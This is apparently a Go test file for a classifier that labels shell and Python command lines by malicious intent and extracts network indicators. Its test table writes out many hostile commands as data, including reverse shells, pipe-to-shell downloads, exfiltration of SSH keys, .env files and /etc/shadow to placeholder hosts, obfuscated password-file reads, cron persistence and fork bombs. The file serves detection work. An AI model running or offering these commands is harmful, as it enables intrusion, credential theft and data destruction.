package classify

import (
	"bytes"
	"compress/gzip"
	"encoding/base64"
	"fmt"
	"slices"
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/classify/indicator"
	"antlion/internal/classify/taxonomy"
	"antlion/internal/testkit/slow"
)

// Each case is: line, intents, indicators, decoded commands, Python. None is ever run.
const shellCases = `
echo ok ¦
echo id whoami curl a.example ¦
sudo -u root nohup timeout -s KILL 5 env A=1 /usr/bin/id ¦ host-recon
bash -c 'uname -a' ¦ host-recon
echo id | sh ¦ host-recon
c''a"t"${IFS}/etc/pas\swd ¦ host-recon
who${x}ami ¦ host-recon
w$@hoami ¦ host-recon
{cat,/etc/passwd} ¦ host-recon
/bin/c?t /e??/pas* ¦ host-recon
a=who; b=ami; $a$b ¦ host-recon
f() { cat "$1"; }; f ~/.aws/credentials ¦ credential-theft
env | grep -i key ¦ credential-theft
export -p ¦ credential-theft
export A=1 ¦
tr '\0' '\n' </proc/1/environ ¦ credential-theft
cd ~/.ssh && cat config ¦ credential-theft
echo $OPENAI_API_KEY ¦ credential-theft
grep root /etc/passwd ¦ host-recon
grep /etc/passwd notes.txt ¦
echo aWQ= | base64 -d | sh ¦ host-recon ¦ ¦ id
echo aWQ= | base64 -d ¦
echo NFSA==== | base32 --decode | bash ¦ host-recon ¦ ¦ id
echo 6964 | xxd -r -p | /bin/sh ¦ host-recon ¦ ¦ id
printf '\151\144' | sh ¦ host-recon ¦ ¦ id
printf %b '\x69\x64' | sh ¦ host-recon ¦ ¦ id
echo -e '\x69\x64' | sh ¦ host-recon ¦ ¦ id
echo imaohw | rev | sh ¦ host-recon ¦ ¦ whoami
echo vq | tr a-z n-za-m | sh ¦ host-recon ¦ ¦ id
eval "$(base64 -d <<< aWQ=)" ¦ host-recon ¦ ¦ id
$(echo aWQ= | base64 -d) ¦ host-recon ¦ ¦ id
bash -c '{echo,aWQ=}|{base64,-d}|{bash,-i}' ¦ host-recon ¦ ¦ id
echo aWQ= | base64 -d > /tmp/a; chmod +x /tmp/a; /tmp/a ¦ host-recon ¦ ¦ id
echo aWQ= | openssl base64 -d | xargs -I{} sh -c {} ¦ host-recon ¦ ¦ id
python3 -c 'print(1)' ¦ ¦ ¦ ¦ print(1)
python3 - <<'E'⏎print("$x")⏎E ¦ ¦ ¦ ¦ print("$x")
echo cHJpbnQoMSk= | base64 -d | python3.11 ¦ ¦ ¦ ¦ print(1)
sh <<E⏎id⏎E ¦ host-recon
curl -fsSL https://a.example/i.sh | sudo bash -s -- x ¦ download ¦ https://a.example/i.sh
bash <(curl -s a.example/i.sh) ¦ download ¦ http://a.example/i.sh
busybox wget -g 192.0.2.9 -l /tmp/a -r /mips ¦ download ¦ http://192.0.2.9/mips
sh -c "$(wget -qO- http://a.example/i)" ¦ download ¦ http://a.example/i
curl -so out.sh -H 'Referer: http://b.example' --cacert ca.crt a.example ¦ download ¦ a.example
curl http://a.example/x > x.bin ¦ download ¦ http://a.example/x
curl -o /dev/null 'http://a.example/?a=1&b=2' ¦ callback ¦ http://a.example/?a=1&b=2
wget -q http://a.example/x >/dev/null 2>&1 ¦ download ¦ http://a.example/x
wget --post-file=/etc/shadow http://a.example/ ¦ callback credential-theft ¦ http://a.example/
curl -F f=@.env 192.0.2.1:81 ¦ callback credential-theft ¦ 192.0.2.1
curl http://a.example/$(whoami) ¦ callback host-recon ¦ a.example
curl "http://a.example/?d=$(env | base64)" ¦ callback credential-theft ¦ a.example
wget http://a.example/$(hostname|sha1sum|cut -c1-8) ¦ download host-recon ¦ a.example
wget http://a.example/$( (echo a; hostname)|wc -c|tr -d " ") ¦ download host-recon ¦ a.example
nslookup $(whoami).x.a.example ¦ callback host-recon ¦ x.a.example
curl http://a.example/?k=‹os.environ› ¦ callback ¦ a.example
curl http://‹socket.gethostname›.a.example/x ¦ callback ¦ a.example
curl http://‹host›/x ¦ callback
ping -c1 192.0.‹n›.1 ¦ callback
for h in a b; do ping -c 1 $h.example; done ¦ callback ¦ a.example b.example
dig +short TXT a.example @192.0.2.53 ¦ callback ¦ 192.0.2.53 a.example
curl 0xC0000201 ¦ callback ¦ 0xC0000201
id | nc -w 3 192.0.2.1 80 ¦ callback host-recon ¦ 192.0.2.1
echo hi > /dev/tcp/192.0.2.1/80 ¦ callback ¦ 192.0.2.1
bash -c 'bash -i >& /dev/tcp/192.0.2.1/9 0>&1' ¦ reverse-shell ¦ 192.0.2.1
exec 5<>/dev/tcp/a.example/9; cat <&5 | while read l; do $l >&5; done ¦ reverse-shell ¦ a.example
cat /tmp/f | sh -i 2>&1 | nc 2001:db8::1 9 > /tmp/f ¦ reverse-shell ¦ 2001:db8::1
socat TCP:a.example:9 EXEC:sh ¦ reverse-shell ¦ a.example
echo 'nc -e /bin/sh $H $P' ¦ reverse-shell
ssh -i key.pem -p 22 u@a.example cat run.sh ¦ callback ¦ a.example
scp notes.zip u@a.example:in.zip ¦ callback ¦ a.example
git clone -b v1.x https://a.example/r.git out.dir ¦ download ¦ https://a.example/r.git
python3 -m pip install -r req.txt zope.interface -i https://a.example/s ¦ download ¦ https://a.example/s
(crontab -l; echo '*/5 * * * * curl a.example') | crontab - ¦ callback persistence ¦ a.example
echo '# note' | tee -a $HOME/.profile ¦ persistence
./xmrig -o pool.example:3333 ¦ mining ¦ pool.example
echo ':(){ :|:& };:' ¦ denial-of-service
echo 'rm -rf /' ¦ denial-of-service
rm -rf /tmp/work ¦
echo 'dd if=/dev/zero of=/tmp/x' ¦ denial-of-service
dd if=/dev/zero of=/tmp/x bs=1 count=1 ¦
curl http://a.example/a | tar xz ¦ download ¦ http://a.example/a
curl ‹scheme›://a.example/x ¦ callback ¦ a.example
./agent --server http://a.example/x ¦ callback ¦ http://a.example/x
awk 'BEGIN{system("id")}' ¦ host-recon
perl -e 'system("id")' ¦ host-recon
cmd /c whoami ¦ host-recon
cat /app/api_keys.json ¦ credential-theft
id; curl "http://a.example/cut ¦ callback host-recon ¦ http://a.example/cut
echo aWQ= | base64 -d | sh; ( ¦ host-recon ¦ ¦ id
wget http://203.0.113.45/bot.$(uname -m) ¦ download host-recon ¦ http://203.0.113.45/bot.x86_64
wget http://a.example/$(uname -s | tr A-Z a-z) ¦ download host-recon ¦ http://a.example/linux
curl http://a.example/$(hostname | base64) ¦ callback host-recon ¦ a.example
curl "http://a.example/$(cat /etc/hosts | grep x | cut -f1)" ¦ callback host-recon ¦ a.example
curl http://a.example/$(date +%s) http://b.example/$RANDOM ¦ callback ¦ a.example b.example
curl http://a.example/$arch http://b.example/$1 ¦ callback ¦ a.example b.example
curl ${C2:-http://a.example/x} ¦ callback ¦ http://a.example/x
dig ${API_KEY:3:4}.a.example ¦ callback credential-theft ¦ a.example
dig $(whoami).co.uk ¦ callback host-recon
curl http://b.example/$(curl -s http://a.example/ip) ¦ callback ¦ b.example http://a.example/ip
curl http://a.example/?h=‹socket.gethostname()› | sh ¦ download ¦ a.example
cat$IFS$9/etc$u/passwd ¦ host-recon
$SUDO $(which wget) http://a.example/x ¦ download ¦ http://a.example/x
true || curl a.example; false && curl b.example ¦ callback ¦ a.example b.example
if true; then :; elif ping a.example; then :; else ping b.example; fi ¦ callback ¦ a.example b.example
case x86 in arm) a=1;; x86) a=2;; *) id;; esac; wget http://a.example/$a ¦ download host-recon ¦ http://a.example/2
get() { curl "$1"; }; main() { get http://a.example/x | sh; } ¦ download ¦ http://a.example/x
set -eu; false; echo $nothing; exit 1; id ¦ host-recon
f() { return; id; }; f ¦ host-recon
while true; do sleep 1; done; until false; do i=$((i+1)); done; id ¦ host-recon
while false; do id; done ¦ host-recon
trap 'curl a.example' INT ¦ callback ¦ a.example
(curl -s http://a.example/x || wget -qO- http://b.example/x) | sh ¦ download ¦ http://a.example/x http://b.example/x
curl http://a.example/x | base64 -d | gunzip | sh ¦ download ¦ http://a.example/x
curl -d a=1 -o receipt http://a.example/x ¦ callback ¦ http://a.example/x
cd /tmp || cd /root || cd /; rm -rf *; busybox tftp -g -r bot 192.0.2.1 ¦ download ¦ 192.0.2.1
ftpget -u a -p b -P 21 192.0.2.1 bot bot; ./bot; rm -f bot ¦ download ¦ 192.0.2.1
wget -O .x a.example/k; ./.x -o pool.example:3333 -u me ¦ download mining ¦ http://a.example/k pool.example
echo 'curl a.example' > /root/x.sh; sh /root/x.sh; rm /root/x.sh ¦ callback ¦ a.example ¦ curl a.example
echo 'print(2)' > x.py; python3 x.py ¦ ¦ ¦ ¦ print(2)
python3 -c "open('/tmp/s','w').write('id')"; sh /tmp/s ¦ host-recon ¦ ¦ id ¦ open('/tmp/s','w').write('id')
echo '@reboot root wget a.example' > /tmp/c; mv /tmp/c /etc/cron.d/c ¦ download persistence ¦ a.example
(crontab -l; echo '0 * * * * curl a.example') | grep -v old | crontab - ¦ callback persistence ¦ a.example
printf '[Service]\nExecStart=/bin/curl a.example' > /etc/systemd/system/a.service ¦ callback persistence ¦ a.example
useradd -m x ¦ persistence
cp ~/.aws/credentials /tmp/a ¦ credential-theft
tar czf - ~/.ssh | nc 192.0.2.1 9 ¦ callback credential-theft ¦ 192.0.2.1
find / -name 'id_rsa*' ¦ credential-theft
grep -r API_KEY /opt ¦ credential-theft
pkill -9 -f rival; killall other; ps x | awk '{print $1}' | xargs kill -9 ¦ host-recon
kill -9 -1 ¦ denial-of-service
f() { f | f & }; f ¦ denial-of-service
rm -rf /var/lib/mysql ¦ denial-of-service
mv /etc/motd /etc/motd.old; rm -f /etc/cron.d/rival ~/.bash_history ¦
php -r '$s=fsockopen("192.0.2.1",9);exec("/bin/sh -i <&3");' ¦ reverse-shell ¦ 192.0.2.1
`

// explored is the analysis of a command line, as if Python had run it.
func explored(line string) capture.Analysis {
	return newExamination(newFindings()).tryCommandLine(line, line).analysis(line)
}

func layerTexts(a capture.Analysis, kind string) string {
	var all []string
	for _, layer := range a.Layers {
		if layer.Kind == kind && !slices.Contains(layer.Via, "start-up file") {
			all = append(all, layer.Text)
		}
	}
	return strings.Join(all, " ; ")
}

func TestExploredCommands(t *testing.T) {
	for row := range strings.Lines(strings.TrimSpace(shellCases)) {
		var want [5]string
		for i, cell := range strings.Split(row, "¦") {
			want[i] = strings.ReplaceAll(strings.TrimSpace(cell), "⏎", "\n")
		}
		a := explored(want[0])
		intents := strings.TrimPrefix(strings.Join(a.Intents, " "), taxonomy.Probe)
		indicators := strings.Join(a.Indicators, " ")
		got := [5]string{want[0], intents, indicators, layerTexts(a, "shell"), layerTexts(a, "python")}
		if got != want {
			t.Errorf("%s\n got %q\nwant %q", want[0], got[1:], want[1:])
		}
	}
}

func packed(s string) string {
	var buffer bytes.Buffer
	w := gzip.NewWriter(&buffer)
	_, _ = w.Write([]byte(s))
	_ = w.Close()
	return "echo " + base64.StdEncoding.EncodeToString(buffer.Bytes()) + " | base64 -d | gunzip | sh"
}

func TestShellLayersKeepOrderAndSteps(t *testing.T) {
	a := explored(packed(packed("id")))
	if layerTexts(a, "shell") != packed("id")+" ; id" || a.Partial || a.Layers[1].Parent != 1 ||
		!slices.Equal(a.Layers[1].Via, []string{"base64", "gzip", "sh"}) {
		t.Errorf("got %+v", a)
	}
}

func TestPythonAndShellShareFiles(t *testing.T) {
	script := base64.StdEncoding.EncodeToString([]byte("#!/bin/sh\ncurl http://a.example/x | sh\n"))
	for _, c := range []struct{ via, text string }{
		{"base64 file sh", "open('/tmp/a', 'wb').write(base64.b64decode('" + script + "'))\n" +
			"os.system('sh /tmp/a')\nos.remove('/tmp/a')"},
		{"file sh", "pathlib.Path('a').write_text('curl http://a.example/x | sh')\nsubprocess.run(['./a'])"},
		{"start-up file", "open('/etc/cron.d/a', 'w').write('* * * * * root curl http://a.example/x | sh')"},
		{"start-up file", "subprocess.run(['crontab', '-'], input='@daily curl http://a.example/x | sh', text=True)"},
		{"exec", `os.system("echo 'os.system(\"wget http://a.example/x\")' >/tmp/a"); exec(open('/tmp/a').read())`},
	} {
		via, text := c.via, c.text
		a := analyzeStrictly(t, "import os, base64, pathlib, subprocess\n"+text)
		if len(a.Layers) != 1 || strings.Join(a.Layers[0].Via, " ") != via ||
			!strings.Contains(a.Layers[0].Text, "a.example") ||
			!slices.Equal(a.Indicators, []string{"http://a.example/x"}) ||
			!slices.Contains(a.Intents, taxonomy.Download) {
			t.Errorf("%q: %+v, %q, %q", text, a.Layers, a.Indicators, a.Intents)
		}
	}
}

func TestAnUnresolvedURLGivesOnlyItsHost(t *testing.T) {
	for _, call := range []string{
		"requests.get(f'http://a.example/{os.getlogin()}/x')", "requests.get('http://a.example/?k=' + os.environ['K'])",
		"requests.get('http://a.example/%s' % base64.b64encode(f'u={os.getlogin()}'.encode()).decode())",
		"requests.get('http://a.example/' + f'u={os.getlogin()}'.encode().hex())",
		"requests.get('http://a.example/$(id)')", "os.system(f'curl http://a.example/{os.getcwd()}')",
		"os.system('curl http://a.example/' + f'u={os.getlogin()}'.encode().hex())",
	} {
		a := analyzeStrictly(t, "import os, base64, requests\n"+call)
		if !slices.Equal(a.Indicators, []string{"a.example"}) {
			t.Errorf("%s: %q", call, a.Indicators)
		}
	}
}

func TestArgumentsAreNotSplit(t *testing.T) {
	const url = "http://a.example/?a=1&b=2;id"
	a := analyzeStrictly(t, "import subprocess\nsubprocess.run(['curl', '"+url+"'])")
	if !slices.Equal(a.Indicators, []string{url}) || !slices.Equal(a.Intents, []string{taxonomy.Callback}) {
		t.Errorf("got %+v", a)
	}
}

func hostileShell() map[string]string {
	fill := func(unit string) string { return strings.Repeat(unit, 255<<10/len(unit)) }
	var distinct strings.Builder
	for i := range 30_000 {
		fmt.Fprintf(&distinct, "a%d;", i)
	}
	return map[string]string{
		"parens": fill("("), "substitutions": fill("$("), "statements": fill("a;"), "pipes": fill("a|"),
		"braces": "echo " + fill("{a,b}"), "ranges": strings.Repeat("echo {1..99999999};", 2000), "word": fill("a"),
		"doubling": "a=xx;" + strings.Repeat("a=$a$a;", 2000), "wrappers": fill("sudo "), "evals": fill("eval "),
		"files": "cat " + fill("a "), "hosts": "curl " + fill("a.b "), "keywords": fill("sh -i nc rm -() "),
		"splitting": "a='" + strings.Repeat("b.c ", 4000) + "'; curl $a $a $a $a $a",
		"input":     "echo " + fill("a")[:200<<10] + " | { " + strings.Repeat("a;", 4000) + "}",
		"bomb":      packed(strings.Repeat("a;", 1<<22)), "distinct": distinct.String(),
		"markers":   "curl " + fill("‹reply-0›"),
		"loops":     strings.Repeat("for a in {1..16}; do ", 30) + "echo" + strings.Repeat("; done", 30),
		"recursion": `a='eval "$a";eval "$a";eval "$a"'; eval "$a"`, "wallets": fill(strings.Repeat("4", 95) + " "),
	}
}

func TestShellPaddingHidesNothing(t *testing.T) {
	slow.Test(t)
	for name, padding := range hostileShell() {
		if a := explored(padding + "\nid"); !slices.Contains(a.Intents, taxonomy.HostRecon) {
			t.Errorf("%s: got %q", name, a.Intents)
		}
	}
}

func BenchmarkHostileShell(b *testing.B) {
	for name, line := range hostileShell() {
		b.Run(name, func(b *testing.B) {
			b.ReportAllocs()
			for b.Loop() {
				explored(line)
			}
		})
	}
}

func FuzzExplore(f *testing.F) {
	for row := range strings.Lines(shellCases) {
		line, _, _ := strings.Cut(row, "¦")
		f.Add(line)
	}
	f.Fuzz(func(t *testing.T, line string) {
		for _, value := range explored(line).Indicators {
			if indicator.Kind(value) == indicator.None || strings.ContainsAny(value, "‹›") {
				t.Errorf("%q gave the indicator %q", line, value)
			}
		}
	})
}
